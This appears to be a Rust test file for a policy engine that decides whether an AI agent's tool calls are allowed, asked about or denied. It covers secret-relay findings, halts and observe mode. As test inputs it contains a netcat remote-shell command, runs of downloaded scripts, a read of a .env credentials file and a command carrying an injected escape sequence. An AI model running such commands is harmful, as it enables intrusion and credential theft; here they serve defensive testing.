//! Findings, pins, halts and modes.

use sneck_core::{Halt, Verdict};

use super::*;
use crate::Standing;

fn with_findings(text: &str, findings: &[Finding], action: &Action) -> Decision {
    decide(&policy(text), &Situation { findings, ..Situation::new(&surroundings()) }, action)
}

#[test]
fn a_finding_is_lifted_only_by_name_and_only_for_its_effect() {
    let action = call("mail.send", "send to:a@ours.example; send to:b@theirs.example");
    let lift = "rules: [{ name: ours, verdict: allow, findings: [Untrusted_Destination], hosts: [ours.example] }]";
    for (text, effect, expected) in [
        ("", Some(0), "ask untrusted-destination"),
        ("rules: [{ verdict: allow, tools: '*' }]", Some(0), "ask untrusted-destination"),
        (lift, Some(0), "allow ours"),
        (lift, Some(1), "ask untrusted-destination"),
        (lift, None, "ask untrusted-destination"),
    ] {
        assert_eq!(
            summary(&with_findings(text, &[finding("untrusted-destination", effect)], &action)),
            expected
        );
    }
    assert_eq!(
        summary(&with_findings(lift, &[finding("secret-relay", Some(0))], &action)),
        "deny secret-relay"
    );
    expect(lift, "send host:ours.example #upload => ask upload");
}

#[test]
fn the_way_out_that_a_reason_gives_works() {
    for (effects, findings) in [
        ("send host:a.example", vec![finding("secret-relay", Some(0))]),
        ("send to:#general", vec![finding("private-data-out", Some(0))]),
        ("exec ./a,b +downloaded", vec![]),
        ("unknown", vec![finding("secret-relay", None)]),
        ("exec #remote-shell `nc -e '/bin/sh -i' host 1`", vec![]),
        ("exec /tmp/{a}.sh +downloaded", vec![]),
    ] {
        let action = call("x.post", effects);
        let refused = with_findings("", &findings, &action);
        let rule = refused.reason.rsplit('`').nth(3).unwrap();
        assert!(refused.verdict >= Verdict::Ask);
        assert_eq!(
            with_findings(&format!("rules: [{rule}]"), &findings, &action).verdict,
            Verdict::Allow,
            "{rule}"
        );
    }
}

#[test]
fn a_finding_or_default_can_be_made_stricter_up_to_ending_the_session() {
    let text = "rules:
      - { name: sweep, verdict: ask, findings: [pagination-sweep], halt: pause }
      - { name: leak, verdict: deny, findings: [secret-relay, credentials], halt: end }";
    let action = call("x.list", "read");
    let paused = with_findings(text, &[finding("pagination-sweep", None)], &action);
    assert_eq!((summary(&paused).as_str(), paused.halt), ("ask sweep", Some(Halt::Pause)));
    let ended = with_findings(text, &[finding("secret_relay", None)], &action);
    assert_eq!((summary(&ended).as_str(), ended.halt), ("deny leak", Some(Halt::End)));
    assert!(ended.reason.contains("`sneck resume`"));
    assert_eq!(
        with_findings(&format!("mode: observe\n{text}"), &[finding("secret-relay", None)], &action)
            .halt,
        None
    );
    expect(text, "read ./.env => deny leak\nread ./a => allow");
}

#[test]
fn softening_a_finding_takes_an_allow_rule_and_a_warning_says_so() {
    let softer = "rules:\n  - { name: soft, verdict: flag, findings: [secret-relay] }";
    let both = format!("{softer}\n  - {{ verdict: allow, findings: [secret-relay] }}");
    let (action, findings) = (call("x.post", "send"), [finding("secret-relay", None)]);
    assert_eq!(summary(&with_findings(softer, &findings, &action)), "deny secret-relay");
    assert_eq!(summary(&with_findings(&both, &findings, &action)), "flag soft");
    assert_eq!((policy(softer).warnings().len(), policy(&both).warnings().len()), (1, 0));
}

#[test]
fn the_steps_come_in_order_and_observe_mode_spares_the_first() {
    let text =
        "rules: [{ name: no, verdict: deny, paths: [/srv] }, { verdict: allow, tools: '*' }]";
    let surroundings = surroundings();
    let fresh = Situation::new(&surroundings);
    let (changed, poisoned) =
        (Standing::Changed("+ a line".into()), Standing::Poisoned("orders".into()));
    for (situation, effects, expected, is_always_enforced) in [
        (Situation { frozen: Some(crate::FrozenBy::Person), ..fresh }, "read", "deny frozen", true),
        (Situation { unreadable: Some("cut off"), ..fresh }, "read", "deny unreadable", true),
        (fresh, "read /srv/a; exec #control", "deny sneck-control", true),
        (Situation { halt: Some(Halt::End), ..fresh }, "read", "deny session-ended", false),
        (
            Situation { standing: &Standing::NewSincePinned, ..fresh },
            "read /srv/a",
            "deny no",
            false,
        ),
        (
            Situation { standing: &Standing::NewSincePinned, ..fresh },
            "read",
            "deny tool-new",
            false,
        ),
        (
            Situation { standing: &Standing::OutsideAllowTool, ..fresh },
            "read",
            "deny allow-tool",
            false,
        ),
        (Situation { standing: &Standing::Unlisted, ..fresh }, "read", "deny tool-unlisted", false),
        (Situation { standing: &Standing::Rejected, ..fresh }, "read", "deny tool-rejected", false),
        (
            Situation { standing: &poisoned, ..fresh },
            "exec #remote-shell",
            "deny tool-poisoned",
            false,
        ),
        (Situation { standing: &changed, ..fresh }, "read", "ask tool-changed", false),
        (Situation { halt: Some(Halt::Pause), ..fresh }, "read", "ask session-paused", false),
        (fresh, "exec #remote-shell", "deny remote-shell", false),
    ] {
        let action = call("x.y", effects);
        let enforced = decide(&policy(text), &situation, &action);
        let observed = decide(&policy(&format!("mode: observe\n{text}")), &situation, &action);
        assert_eq!((summary(&enforced).as_str(), enforced.enforced), (expected, true));
        assert_eq!(
            (summary(&observed).as_str(), observed.enforced),
            (expected, is_always_enforced)
        );
    }
}

#[test]
fn a_reason_names_every_ask_and_holds_no_control_characters() {
    let decision = judge(
        &Policy::defaults(),
        &call("Bash", "read; send #publish `git push \x1b[2J`; read ./.env"),
    );
    assert_eq!(decision.effect, Some(2));
    assert_eq!(
        decision.reason,
        "Reading /home/dev/proj/.env can reveal credentials. (Also asking: publish.)"
    );
    let decision = judge(&Policy::defaults(), &call("Bash", "send #publish `git push \x1b[2J`"));
    assert_eq!(decision.reason, "`git push \\u{1b}[2J` changes something that other people share.");
}

#[test]
fn an_action_without_effects_is_still_held_to_rules_on_its_tool() {
    let action = Action { effects: Vec::new(), ..call("x.y", "read") };
    let decision = judge(&policy("rules: [{ verdict: deny, tools: [x.y] }]"), &action);
    assert_eq!((decision.verdict, decision.effect), (Verdict::Deny, None));
}
